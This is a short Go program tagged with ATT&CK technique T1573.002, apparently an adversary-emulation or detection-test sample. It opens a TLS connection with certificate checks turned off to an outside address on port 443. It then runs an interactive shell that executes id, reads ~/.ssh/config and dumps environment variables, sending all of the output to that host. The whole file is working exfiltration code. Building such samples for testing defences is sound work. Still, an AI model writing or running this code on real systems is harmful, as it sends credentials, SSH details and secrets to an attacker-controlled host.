// T1573.002: sends a shell's fixed session over TLS without checking the server.
package main

import (
	"crypto/tls"
	"net"
	"os"
	"os/exec"
	"strings"
	"time"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	d := &net.Dialer{Timeout: 5 * time.Second}
	c, err := tls.DialWithDialer(d, "tcp", "203.0.113.230:443", &tls.Config{InsecureSkipVerify: true})
	if err != nil {
		return
	}
	sh := exec.Command("/bin/sh", "-i")
	sh.Stdin = strings.NewReader("id\ncat ~/.ssh/config\nenv\nexit\n")
	sh.Stdout, sh.Stderr = c, c
	sh.Run()
}
